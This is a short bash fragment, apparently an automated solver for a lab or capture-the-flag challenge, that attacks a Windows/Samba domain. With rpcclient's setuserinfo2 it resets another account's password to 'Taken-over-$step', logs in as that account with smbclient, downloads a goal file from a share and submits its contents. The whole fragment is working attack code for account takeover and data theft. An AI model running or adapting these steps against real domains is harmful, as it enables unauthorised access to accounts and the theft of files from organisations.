retry rpcclient "$address" -W "$netbios" -U "$domain_user%$domain_password" \
  -c "setuserinfo2 $user 23 Taken-over-$step" >&2
domain_user=$user domain_password=Taken-over-$step
smb=(smbclient -E "//$address/$word" -W "$netbios" -U "$domain_user%$domain_password" -c)
secret=$(retry "${smb[@]}" "get $goal.txt -")
submit "$secret"
